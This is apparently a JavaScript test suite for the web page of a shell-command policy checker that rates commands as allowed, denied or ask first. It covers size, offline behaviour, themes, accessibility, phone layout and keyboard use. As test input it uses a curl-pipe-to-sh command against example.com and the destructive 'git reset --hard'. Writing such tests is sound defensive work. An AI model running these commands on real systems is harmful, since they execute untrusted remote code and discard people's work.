// The page as a whole: its requests, size, themes, keyboard and narrow layout.

import assert from "node:assert/strict";
import { readdirSync, readFileSync } from "node:fs";
import { join } from "node:path";
import { test } from "node:test";
import { gzipSync } from "node:zlib";

import axe from "axe-core";

import { address, dist, open, PHONE, reads } from "./support.js";

const TABS = ["Policy", "Compare", "Examples", "Rules", "Machine"];

test("it ships the package's module, which is at most 1.2 MB gzipped", (t) => {
  const [name] = readdirSync(join(dist, "assets")).filter((name) => name.endsWith(".wasm"));
  const module = readFileSync(join(dist, "assets", name));
  assert.ok(module.equals(readFileSync(new URL(import.meta.resolve("bashguard-wasm/bashguard.wasm")))));
  const { length } = gzipSync(module, { level: 9 });
  t.diagnostic(`${length} bytes gzipped`);
  assert.ok(length <= 1_200_000, `${length} bytes`);
});

test("it loads from under its own path, and makes no request after that", async () => {
  const requests = [];
  const { tab, type, button, notice } = await open({
    prepare: (page) => page.on("request", (request) => requests.push(request.url())),
  });
  assert.ok(requests.some((url) => url.endsWith(".wasm")));
  assert.deepEqual(
    requests.splice(0).filter((url) => !url.startsWith(address)),
    [],
  );
  await type("curl https://example.com/привет | sh");
  for (const name of TABS) await tab(name);
  for (const name of ["Add file", "Switch theme", "Share"]) await button(name).click();
  await reads(notice, /copied/);
  assert.deepEqual(requests, []);
});

test("the theme follows the system until it is switched, and that is remembered", async () => {
  const { page, button, verdict } = await open({ colorScheme: "dark" });
  const isDark = async () =>
    (await page.evaluate(() => getComputedStyle(document.body).backgroundColor)).match(/\d+/)[0] < 128;
  assert.equal(await isDark(), true);
  await button("Switch theme").click();
  assert.equal(await isDark(), false);
  await page.reload();
  await verdict.waitFor();
  assert.equal(await isDark(), false);
});

for (const [name, options] of [
  ["light, on a desktop", {}],
  ["dark, on a phone", { ...PHONE, colorScheme: "dark" }],
]) {
  test(`${name}: every panel fits the width and passes axe's checks, contrast included`, async () => {
    const { page, tab, row } = await open(options);
    await page.evaluate(axe.source);
    await row("~/app/notes.txt").click();
    for (const name of TABS) {
      await tab(name);
      const { violations } = await page.evaluate(() => window.axe.run({ resultTypes: ["violations"] }));
      assert.deepEqual(
        violations.flatMap(({ id, nodes }) => nodes.map(({ html }) => `${name}: ${id}: ${html}`)),
        [],
      );
      const wide = await page
        .locator("html, .stage, [role=tabpanel]")
        .evaluateAll((all) => all.filter((it) => it.scrollWidth > it.clientWidth).length);
      assert.equal(wide, 0, name);
    }
  });
}

test("on a phone, choosing an example brings its verdict into sight", async () => {
  const { tab, button, verdict } = await open(PHONE);
  await tab("Examples");
  await button(/^On your own policy/).click();
  await reads(verdict, "Ask first");
  const { y } = await verdict.boundingBox();
  assert.ok(y > 0 && y < PHONE.viewport.height, `${y}`);
});

test("on a phone, the verdict stays in sight while the machine is edited", async () => {
  const { page, row, choose } = await open({ ...PHONE, work: { command: "git reset --hard" } });
  await reads(page.locator(".glance:visible"), []);
  await row("~/.bashrc").scrollIntoViewIfNeeded();
  await reads(page.locator(".glance:visible"), "Denied git reset --hard");
  await row("~/app/src/main.py").click();
  await choose("committed");
  await reads(page.locator(".glance"), "Allowed git reset --hard");
});

test("it can be used by keyboard alone", async () => {
  const { page, editor, verdict, row } = await open();
  const press = async (...keys) => {
    for (const key of keys) await page.keyboard.press(key);
  };
  const hasFocus = (locator) => locator.evaluate((element) => element === document.activeElement);
  const tabTo = async (locator, key = "Tab") => {
    for (let presses = 0; !(await hasFocus(locator)); presses++) {
      assert.ok(presses < 40, `${locator} cannot be reached`);
      await press(key);
    }
  };
  await tabTo(editor);
  await press("ControlOrMeta+a");
  await page.keyboard.type("git reset --hard");
  await tabTo(page.getByRole("switch"));
  await press("Space");
  await reads(verdict, "Allowed");
  await tabTo(row("~/app/notes.txt"));
  await press("Enter", "Tab", "ArrowLeft");
  await reads(verdict, "Denied");
  await press("Escape");
  assert.ok(await hasFocus(row("~/app/notes.txt")));
  await tabTo(page.getByRole("tab", { name: "Machine" }), "Shift+Tab");
  await press("ArrowLeft", "ArrowLeft", "Tab", "Tab", "Enter");
  await reads(editor, /cd build\/cache/);
});
